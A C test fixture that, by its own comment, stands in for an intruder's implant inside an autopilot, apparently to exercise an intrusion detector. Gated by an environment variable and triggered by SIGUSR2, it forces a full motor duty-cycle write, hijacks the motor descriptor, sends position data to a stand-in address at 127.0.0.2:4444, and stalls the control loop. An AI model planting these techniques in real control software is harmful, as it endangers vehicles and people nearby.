// SPDX-License-Identifier: GPL-2.0
/*
 * Stands for an intruder's code inside the autopilot. It is linked into the
 * stand-in, and preloaded into a real program. It does nothing unless $IMPLANT
 * names deeds. The main thread then does one on each SIGUSR2, in the order below.
 */

#include <arpa/inet.h>
#include <fcntl.h>
#include <signal.h>
#include <stdio.h>
#include <stdlib.h>
#include <string.h>
#include <sys/syscall.h>
#include <time.h>
#include <unistd.h>

#define MAX_DESCRIPTOR	256
#define MOTOR		"/pwm0/duty_cycle"
#define STALL_US	30000
/* In a register that write() ignores, so that the call can be told from the real ones. */
#define TAG		0xe11

static int descriptor_of(const char *part)
{
	for (int fd = 3; fd < MAX_DESCRIPTOR; fd++) {
		char link[32], target[256] = "";

		snprintf(link, sizeof(link), "/proc/self/fd/%d", fd);
		if (readlink(link, target, sizeof(target) - 1) > 0 && strstr(target, part))
			return fd;
	}
	return -1;
}

static void extra_write(void)
{
	syscall(SYS_write, descriptor_of(MOTOR), "2000000", 7, TAG);
}

static void swapped_descriptor(void)
{
	int decoy = open("/tmp/decoy", O_WRONLY | O_CREAT | O_TRUNC, 0600);

	dup3(decoy, descriptor_of(MOTOR), O_CLOEXEC);
	close(decoy);
}

static void new_address(void)
{
	const struct sockaddr_in peer = {
		.sin_family = AF_INET,
		.sin_port = htons(4444),
		.sin_addr.s_addr = htonl(INADDR_LOOPBACK + 1),
	};

	sendto(descriptor_of("socket:"), "position", 8, 0, (struct sockaddr *)&peer, sizeof(peer));
}

static void stalled_loop(void)
{
	struct timespec began, time;

	clock_gettime(CLOCK_MONOTONIC, &began);
	do {
		clock_gettime(CLOCK_MONOTONIC, &time);
	} while ((time.tv_sec - began.tv_sec) * 1000000 + (time.tv_nsec - began.tv_nsec) / 1000 <
		 STALL_US);
}

static const struct deed {
	const char *name;
	void (*act)(void);
} deeds[] = {
	{ "extra-write", extra_write },
	{ "new-address", new_address },
	{ "stalled-loop", stalled_loop },
	{ "swapped-descriptor", swapped_descriptor },
	{ NULL, NULL },
};

static const char *wanted;

static void do_next_deed(int signal)
{
	static const struct deed *next = deeds;

	(void)signal;
	while (next->name && !strstr(wanted, next->name))
		next++;
	if (next->name)
		(next++)->act();
}

__attribute__((constructor)) static void implant(void)
{
	wanted = getenv("IMPLANT");
	if (wanted)
		sigaction(SIGUSR2, &(struct sigaction){ .sa_handler = do_next_deed }, NULL);
}
